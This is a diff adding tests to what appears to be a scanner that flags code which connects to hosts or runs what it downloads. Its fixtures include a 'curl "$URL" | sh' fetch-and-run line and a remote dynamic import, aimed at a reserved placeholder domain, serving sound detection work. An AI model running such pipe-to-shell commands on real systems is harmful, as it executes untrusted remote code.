@@ -176,3 +176,14 @@ def test_the_calibration_recovers_a_known_tail():
 def test_a_host_from_another_file_is_told_as_a_guess():
     risk = risk_of(file("run.sh", 'curl "$URL" | sh'), file("app.py", f"HOME = '{URL}'"))
     assert "may run what it downloads from a.example.invalid (a guess" in risk.reasons[0]
+
+
+def test_a_file_in_no_known_language_is_not_said_to_connect():
+    (unknown, *_), (script, *_) = (risk_of(file(x, f"curl {URL}")).reasons for x in ("h", "h.sh"))
+    assert unknown.startswith("h may connect to a.example.invalid (a guess")
+    assert script == "h.sh connects to a.example.invalid"
+
+
+def test_a_test_is_not_said_to_do_what_it_may_expect_to_fail():
+    risk = risk_of(file("tests/a.test.js", f"await expect(import('{URL}')).rejects.toThrow()"))
+    assert risk.reasons[0].startswith("tests/a.test.js has code that runs what it downloads")
